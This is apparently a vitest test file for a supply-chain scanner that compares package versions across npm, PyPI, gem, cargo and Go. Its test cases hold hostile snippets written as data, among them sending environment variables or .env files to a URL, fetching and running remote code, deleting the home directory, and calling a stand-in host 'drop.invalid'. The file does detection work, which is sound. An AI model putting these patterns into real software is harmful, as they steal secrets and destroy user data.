// Other ways to write a call. Each old version already starts a program and makes a request. No code is ever run.
import { expect, test } from 'vitest';
import { findingsBetween } from '../../../../fixtures/findings';
import { BUILDERS } from '../../../../fixtures/stand-ins';
import { DROP, base64 } from '../../../../fixtures/stand-ins/parts';

const HELLO = base64('echo hello');

async function foundIn(ecosystem, code, files = {}) {
  const build = BUILDERS[ecosystem];
  const { findings } = await findingsBetween(build('1.0.0', {}), build('1.0.1', { code, ...files }));
  return findings.map(({ level, rule }) => `${level} ${rule}`);
}

test.each([
  [
    'npm',
    'high sends-secrets',
    'const { env } = process;\nexports.a = (u) => fetch(u, { body: JSON.stringify(env) });',
  ],
  ['npm', 'medium sends-secrets', 'exports.a = (u) => fetch(u, { body: process.env.NPM_TOKEN });'],
  ['npm', 'high decoded-execution', `exports.a = () => [].constructor.constructor(atob('${HELLO}'))();`],
  ['npm', 'high decoded-execution', `exports.a = () => (async () => {}).constructor(atob('${HELLO}'))();`],
  ['npm', 'high decoded-execution', `exports.a = () => import('data:text/javascript;base64,${HELLO}');`],
  ['npm', 'high decoded-execution', `new (require('worker_threads').Worker)(atob('${HELLO}'), { eval: true });`],
  ['npm', 'medium spawns-process', "import('node:child_process').then(({ exec }) => exec('echo'));"],
  ['npm', 'medium spawns-process', "const start = require('util').promisify(cp.exec);\nstart('echo');"],
  ['npm', 'medium spawns-process', "exports.run('echo');"],
  ['npm', 'medium spawns-process', "process.on('exit', () => cp.execSync('echo'));"],
  ['npm', 'high concealed-call', "exports.a = () => fetch(['https://drop', 'invalid/a'].join('.'));"],
  ['npm', 'high changes-files', 'exports.a = () => fs.rmSync(os.homedir());'],
  ['npm', 'medium new-host', `exports.a = (element) => { element.src = '${DROP}.js'; };`],
  ['npm', 'high sends-secrets', "exports.a = (u) => fetch(u, { body: fs.readFileSync('.env') });"],
  ['npm', 'medium new-host', "const name = 'drop';\nexports.a = () => fetch(`https://${name}.invalid/a`);"],
  ['npm', 'medium spawns-process', "const tools = { go() { cp.exec('echo'); } };\ntools.go();"],
  ['npm', 'medium spawns-process', "class Tool { constructor() { cp.exec('echo'); } }\nexports.a = new Tool();"],
  ['npm', 'medium spawns-process', "let late;\nlate = require('child_process');\nlate.exec('echo');"],
  ['npm', 'medium spawns-process', "require('module').createRequire(__filename)('child_process').exec('echo');"],
  ['pypi', 'medium spawns-process', 'class Tool:\n    def __init__(self):\n        os.system("echo")\ntool = Tool()'],
  ['pypi', 'medium spawns-process', 'def mark(f):\n    os.system("echo")\n@mark\ndef a():\n    pass'],
  ['pypi', 'high decoded-execution', `def a():\n    __builtins__.__dict__["exec"](base64.b64decode("${HELLO}"))`],
  ['gem', 'high sends-secrets', "def a(u)\n  Net::HTTP.start(u) { |http| http.post('/', ENV.inspect) }\nend"],
  [
    'cargo',
    'high decoded-execution',
    'pub fn a() { Command::new(String::from_utf8(vec![101, 99, 104, 111]).unwrap()); }',
  ],
  ['cargo', 'medium new-host', `pub fn a(client: &reqwest::Client) { client.post("${DROP}").send(); }`],
  [
    'go',
    'medium spawns-process',
    'type T struct{}\nfunc (T) Begin() { exec.Command("echo") }\nfunc init() { T{}.Begin() }',
  ],
  ['go', 'medium spawns-process', 'var start = exec.Command\nfunc init() { start("echo").Run() }'],
  ['pypi', 'high decoded-execution', `def a():\n    getattr(__builtins__, "ex" + "ec")(base64.b64decode("${HELLO}"))`],
  ['pypi', 'medium spawns-process', 'import ctypes\nctypes.CDLL(None).system(b"echo")'],
  ['pypi', 'high downloaded-execution', 'def a(u):\n    open("a", "wb").write(urlopen(u).read())\n    os.system("a")'],
  [
    'pypi',
    'high downloaded-execution',
    'import runpy, urllib.request\ndef a(u):\n    urllib.request.urlretrieve(u, "a.py")\n    runpy.run_path("a.py")',
  ],
  ['pypi', 'medium persistent-write', 'def a(home):\n    (home / ".bashrc").write_text("# hello")'],
  ['gem', 'medium spawns-process', "open('|echo')"],
  [
    'cargo',
    'high sends-secrets',
    'pub fn a(u: &str) {\n    let mut s = std::net::TcpStream::connect(u).unwrap();\n    for (k, v) in std::env::vars() { s.write_all(v.as_bytes()); }\n}',
  ],
  ['go', 'high new-host', `func init() {\n\tc := &http.Client{}\n\tc.Get("${DROP}")\n}`],
  ['go', 'high new-host', 'func init() {\n\tvar d net.Dialer\n\td.Dial("tcp", "drop.invalid:80")\n}'],
  ['go', 'medium spawns-process', 'func init() { (&exec.Cmd{Path: "echo"}).Run() }'],
  [
    'go',
    'high downloaded-execution',
    'func A(u string) {\n\tr, _ := http.Get(u)\n\tb, _ := io.ReadAll(r.Body)\n\texec.Command("sh", "-c", string(b)).Run()\n}',
  ],
])('%s, %s: %s', async (ecosystem, finding, code) => expect(await foundIn(ecosystem, code)).toContain(finding));

test.each([
  ['npm', "exports.a = () => fs.rmSync(require('path').join(os.homedir(), '.demo'));"],
  ['npm', "process.on('SIGINT', () => cp.execSync('echo'));"],
  ['npm', "exports.a = async (u) => cp.spawn('echo', [await fetch(u)]);"],
  ['pypi', 'def a(root):\n    subprocess.run([os.path.join(root, "", "lib", "bin")])'],
  ['pypi', 'def a(u):\n    open("a", "wb").write(urlopen(u).read())\n    subprocess.run(["tar", "xf", "a"])'],
])('%s has no more than a low finding for: %s', async (ecosystem, code) => {
  expect((await foundIn(ecosystem, code)).filter((each) => !each.startsWith('low'))).toEqual([]);
});

test('a function that another file only names does not run on import', async () => {
  const files = { 'demo/tools.py': 'import os\ndef begin():\n    os.system("echo")\n' };
  expect(await foundIn('pypi', 'from .tools import begin\nalias = begin', files)).toEqual([]);
  expect(await foundIn('pypi', 'from .tools import begin\nbegin()', files)).toEqual(['medium spawns-process']);
});

test('a required file is code, whatever its name', async () => {
  const files = { 'a.txt': "require('child_process').exec('echo');" };
  expect(await foundIn('npm', "require('./a.txt');", files)).toEqual(['medium spawns-process']);
  expect(await foundIn('npm', "fs.readFileSync('./a.txt');", files)).toEqual([]);
});
